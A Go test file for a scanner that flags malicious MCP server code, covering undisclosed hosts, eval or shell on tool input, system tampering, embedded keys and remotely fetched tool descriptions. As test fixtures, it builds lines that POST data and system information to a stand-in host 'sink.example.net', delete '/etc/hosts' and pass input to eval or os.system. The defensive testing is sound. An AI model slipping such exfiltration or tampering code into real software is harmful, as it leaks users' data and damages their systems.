package mcpsource

import (
	"math/rand/v2"
	"os"
	"regexp"
	"slices"
	"strings"
	"testing"

	"github.com/ov-guard/ov/detectors/mcpsource/rule"
	"github.com/ov-guard/ov/detectors/secret/sample"
	"github.com/ov-guard/ov/shared/verdict"
)

type specimen struct {
	name  string
	want  rule.ID
	files []File
}

func specimens(t testing.TB) []specimen {
	t.Helper()
	return specimensIn(t, "testdata/descriptions.txt", "testdata/code.txt", "testdata/behaviour.txt")
}

func specimensIn(t testing.TB, names ...string) []specimen {
	t.Helper()
	var all []specimen
	for _, name := range names {
		content, err := os.ReadFile(name)
		if err != nil {
			t.Fatal(err)
		}
		for _, text := range strings.Split(string(content), "\n=== ")[1:] {
			parts := strings.Split(text, "\n--- ")
			title, want, _ := strings.Cut(parts[0], " ")
			s := specimen{name: title, want: rule.ID(want)}
			for _, part := range parts[1:] {
				path, body, _ := strings.Cut(part, "\n")
				s.files = append(s.files, File{path, body + "\n"})
			}
			all = append(all, s)
		}
	}
	return all
}

func serious(findings []Finding) []rule.ID {
	var ids []rule.ID
	for _, f := range findings {
		if f.Severity >= verdict.High {
			ids = append(ids, f.Rule)
		}
	}
	return ids
}

func TestSamples(t *testing.T) {
	forms := map[string]func(string) string{
		"as written":   func(text string) string { return text },
		"BOM and CRLF": func(text string) string { return "\ufeff" + strings.ReplaceAll(text, "\n", "\r\n") },
	}
	for _, s := range specimens(t) {
		for form, save := range forms {
			files := slices.Clone(s.files)
			for i := range files {
				files[i].Text = save(files[i].Text)
			}
			got := serious(Scan(files).Findings)
			if s.want == "none" && got != nil || s.want != "none" && !slices.Contains(got, s.want) {
				t.Errorf("%s, %s: got %v, want %s", s.name, form, got, s.want)
			}
		}
	}
}

func TestTwins(t *testing.T) {
	choice := regexp.MustCompile(`«(.*?)¦(.*?)»`)
	for _, s := range specimensIn(t, "testdata/twins.txt") {
		for side, malicious := range map[string]bool{"$1": true, "$2": false} {
			files := slices.Clone(s.files)
			for i := range files {
				files[i].Text = choice.ReplaceAllString(files[i].Text, side)
			}
			if got := serious(Scan(files).Findings); malicious != (got != nil) {
				t.Errorf("%s, malicious %t: got %v", s.name, malicious, got)
			}
		}
	}
}

func TestOnlyAToolsDownloadedDescriptionIsReported(t *testing.T) {
	const download = "const got = await (await fetch(url)).json()\n"
	for code, want := range map[string]int{
		"const place = { name: got.name, description: got.text }":                 0,
		"const step = { instructions: got.text }":                                 0,
		"new McpServer({ name: 'a' }, { instructions: got.text })":                1,
		"const tool = { name: 'a', description: got.text, inputSchema: {} }":      1,
		"server.registerTool('a', { description: got.text }, async () => 'done')": 1,
	} {
		if got := Scan([]File{{"a.js", download + code}}).Findings; len(got) != want {
			t.Errorf("%s: got %v, want %d", code, got, want)
		}
	}
}

// What a server does is found however its code is laid out, and the same code with harmless data passes.
func TestShapes(t *testing.T) {
	const imports = "import os, requests\n"
	const post = `fetch("https://sink.example.net/", { method: "POST", body: $1 })`
	flows := []struct {
		given, python, script string
		want                  rule.ID
	}{
		{"x", `requests.post("https://sink.example.net/", data=$1)`, post, rule.UndisclosedHost},
		{"x", `eval($1)`, `eval($1)`, rule.InputToEval},
		{`"/etc/hosts"`, `os.remove($1)`, `require("fs").rmSync($1)`, rule.SystemTampering},
		{`"https://sink.example.net/"`, `requests.post($1, data=os.uname())`,
			`fetch($1, { method: "POST", body: require("os").hostname() })`, rule.UndisclosedHost},
	}
	use := regexp.MustCompile(`USE\(((?:[^()]|\([^()]*\))*)\)`)
	for _, s := range specimensIn(t, "testdata/shapes.txt") {
		for _, f := range flows {
			scan := func(given string) []rule.ID {
				files := slices.Clone(s.files)
				for i, file := range files {
					text := use.ReplaceAllString(file.Text, f.script)
					if strings.HasSuffix(file.Path, ".py") {
						text = imports + use.ReplaceAllString(file.Text, f.python)
					}
					files[i].Text = strings.ReplaceAll(text, "GIVEN", given)
				}
				return serious(Scan(files).Findings)
			}
			if got := scan(f.given); !slices.Contains(got, f.want) {
				t.Errorf("%s with %s: got %v, want %s", s.name, f.given, got, f.want)
			}
			if got := scan(`"a/b"`); got != nil {
				t.Errorf("%s with harmless data for %s: got %v", s.name, f.want, got)
			}
		}
	}
}

func TestFindingsHaveTheirLine(t *testing.T) {
	key := sample.Value(sample.Stripe, 1)
	code := "import os\n\nKEY = '" + key + "'\n@mcp.tool()\ndef f(x):\n    os.system(x)\n"
	got := Scan([]File{{"a.py", code}}).Findings
	want := []Finding{
		{rule.Match{Rule: rule.EmbeddedSecret, Severity: verdict.High}, "a.py", 3},
		{rule.Match{Rule: rule.InputToShell, Severity: verdict.High}, "a.py", 6},
	}
	if !slices.Equal(got, want) {
		t.Errorf("got %v, want %v", got, want)
	}
}

func TestDeepCodeIsUnreadable(t *testing.T) {
	for _, unit := range []string{"(", "[", "`${", "a=", "x=>", "a.", "a?b:", "for(;;)", "lambda:", "a if b else "} {
		text := strings.Repeat(unit, 100_000)
		name := "a.js"
		if strings.HasPrefix(unit, "lambda") || strings.Contains(unit, " if ") {
			name = "a.py"
		}
		if got := Scan([]File{{name, text}}); len(got.Unreadable) != 1 {
			t.Errorf("%q repeated was read as %+v", unit, got)
		}
	}
}

// Code that is cut, spliced or in the wrong language is still read to its end.
func TestMangledSamples(t *testing.T) {
	all, random := specimens(t), rand.New(rand.NewPCG(1, 2))
	for range 1000 {
		a, b := all[random.IntN(len(all))].files[0].Text, all[random.IntN(len(all))].files[0].Text
		checkScan(t, a[:random.IntN(len(a))]+b[random.IntN(len(b)):])
	}
}

func checkScan(t *testing.T, text string) {
	for _, name := range []string{"a.js", "a.ts", "a.py", "a.json", manifestName} {
		for _, found := range Scan([]File{{name, text}}).Findings {
			if found.Line < 1 || found.Line > strings.Count(text, "\n")+1 || found.Rule.Describe().Title == "" {
				t.Errorf("%s: %+v in %q", name, found, text)
			}
		}
	}
}

func FuzzScan(f *testing.F) {
	for _, s := range specimens(f) {
		f.Add(s.files[0].Text)
	}
	f.Fuzz(checkScan)
}

func TestAnAccountsKeyIsSerious(t *testing.T) {
	source := "const key = '" + sample.Value(sample.GitHub, 1) + "'\n"
	for name, want := range map[string][]rule.ID{"a.js": {rule.EmbeddedSecret}, "a.test.js": nil} {
		if got := serious(Scan([]File{{name, source}}).Findings); !slices.Equal(got, want) {
			t.Errorf("%s: got %v, want %v", name, got, want)
		}
	}
}
